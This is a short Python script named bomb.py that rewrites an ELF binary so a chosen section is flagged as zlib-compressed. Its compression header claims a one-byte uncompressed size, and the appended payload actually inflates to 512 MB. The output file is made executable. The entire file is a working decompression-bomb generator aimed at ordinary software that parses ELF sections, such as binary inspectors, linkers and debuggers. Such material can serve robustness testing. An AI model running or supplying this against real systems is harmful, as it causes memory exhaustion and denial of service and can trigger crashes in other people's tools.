"""bomb.py ELF SECTION OUT: a copy in which the section claims one byte, and unpacks to 512 MB."""
import os
import struct
import sys
import zlib

data = bytearray(open(sys.argv[1], "rb").read())
(table,), (count, names) = struct.unpack_from("Q", data, 40), struct.unpack_from("HH", data, 60)
(strings,) = struct.unpack_from("Q", data, table + 64 * names + 24)
packer = zlib.compressobj(1)
packed = struct.pack("IIQQ", 1, 0, 1, 1)
packed += b"".join(packer.compress(bytes(1 << 20)) for _ in range(512)) + packer.flush()
data += bytes(-len(data) % 8)
for header in range(table, table + 64 * count, 64):
    if data.startswith(sys.argv[2].encode() + b"\0", strings + struct.unpack_from("I", data, header)[0]):
        struct.pack_into("QQQQ", data, header + 8, 0x800, 0, len(data), len(packed))
open(sys.argv[3], "wb").write(data + packed)
os.chmod(sys.argv[3], 0o755)
